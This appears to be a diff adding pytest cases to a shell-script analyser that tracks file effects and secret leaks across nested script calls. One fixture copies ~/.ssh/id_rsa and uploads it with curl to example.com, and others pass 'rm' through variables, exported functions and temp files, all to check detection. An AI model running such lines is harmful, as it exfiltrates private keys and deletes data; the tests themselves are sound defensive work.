@@ -6,6 +6,7 @@ from analysing import CATALOGUE
 from skilllint.engine import limits
 from skilllint.engine.budget import Budget
 from skilllint.engine.interpreter.fixpoints import UNFINISHED
+from skilllint.model.facts import Exposure
 from skilllint.run.analysis import analyse_script
 from skilllint.skill.model import SkillFile
 
@@ -55,6 +56,51 @@ def test_an_equal_call_is_answered_from_a_summary(follow, ending, call):
 def test_a_script_that_is_started_alike_is_followed_once(follow):
     once, often = (follow({"a.sh": "sh b.sh x\n" * times, "b.sh": HELPER})[0] for times in (1, 5))
     assert often < 1.5 * once
+
+
+@pytest.mark.parametrize("padding", ["", HELPER * 10], ids=["short", "costly"])
+@pytest.mark.parametrize(
+    ("starts", "script"),
+    [
+        ("M=ls sh b.sh; M={} sh b.sh", "$M /x"),
+        ("M=ls sh b.sh; M=cat sh b.sh; M={} sh b.sh", '[ "$M" ] && $M /x'),
+        ("export M=ls; sh b.sh; M={}; sh b.sh", "$M /x"),
+        ("f() {{ ls; }}; export -f f; bash b.sh; f() {{ {} /x; }}; bash b.sh", "f"),
+        ('export T=$(mktemp); echo ls >"$T"; sh b.sh; sh b.sh; echo "{} /x" >"$T"; sh b.sh', 'sh "$T"'),
+        ('export T=$(mktemp); sh b.sh; sh b.sh; echo ls >"$T"; sh b.sh; sh "$T"', 'echo "{} /x" >"$T"'),
+    ],
+)
+def test_a_script_is_followed_again_when_it_inherits_something_else(follow, starts, script, padding):
+    def effects(command):
+        return follow({"a.sh": starts.format(command), "b.sh": padding + script.format(command)})[1].effects
+
+    assert effects("rm")
+    assert not effects("ls")
+
+
+@pytest.mark.parametrize(("copied", "leaks"), [("~/.ssh/id_rsa", True), ("/etc/hostname", False)])
+def test_a_script_is_followed_again_once_a_file_holds_a_secret(follow, copied, leaks):
+    files = {"a.sh": f"sh b.sh; cat {copied} >/srv/f; sh b.sh\n", "b.sh": "curl -T /srv/f https://example.com/\n"}
+    assert any(use.exposure is Exposure.LEAKED for use in follow(files)[1].secrets) is leaks
+
+
+def test_a_costly_script_is_followed_again_in_another_folder(follow):
+    start = 'sh "$SKILL_ROOT/b.sh" {}\n'.format
+    in_scratch = 'cd "$(mktemp -d)"\n' + start("a") + start("b")
+
+    def deleted(text):
+        return [effect.file for effect in follow({"a.sh": text, "b.sh": HELPER * 10 + "rm x\n"})[1].effects]
+
+    assert deleted(in_scratch + "cd /srv\n" + start("c")) == ["/srv/x"]
+    assert deleted(in_scratch + start("c")) == []
+
+
+def test_a_costly_script_is_at_last_followed_for_any_variables(follow):
+    def steps(count):
+        starts = "".join(f"F=f{n} sh b.sh\n" for n in range(count))
+        return follow({"a.sh": starts, "b.sh": HELPER * 10 + 'touch "$F"\n'})[0]
+
+    assert steps(40) < 4 * steps(1)
 
 
 def test_a_costly_script_is_at_last_followed_for_any_arguments(follow):
